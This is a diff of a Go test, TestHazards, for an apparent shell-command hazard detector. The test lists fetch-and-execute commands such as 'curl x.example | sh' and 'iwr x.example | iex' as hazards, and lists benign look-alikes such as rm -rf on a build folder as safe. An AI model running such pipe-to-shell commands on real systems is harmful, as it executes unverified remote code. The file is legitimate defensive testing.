@@ -17,7 +17,7 @@ func TestHazards(t *testing.T) {
 			`iwr x.example | iex`, `Invoke-WebRequest x.example | Invoke-Expression`, `sh -c 'curl x.example | sh'`, "curl x.example |\n  sh",
 		},
 		"": {
-			``, `echo rm -rf / x`, `rm -rf build`, `rm -rf ~/work/old`, `git commit -m "rm -rf / and curl x | sh"`,
+			``, `echo rm -rf / x`, `rm -rf build`, `rm -rf ~/src/old`, `git commit -m "rm -rf / and curl x | sh"`,
 			`curl x.example | shasum`, `curl x.example | python3 -m json.tool`, `curl x.example | python3 report.py`,
 			`curl x.example | python3 -c 'import sys; print(sys.stdin.read())'`, `curl x.example || bash`, `curl x.example; cat local.sh | sh`,
 			`python3 report.py "$(curl x.example)"`,
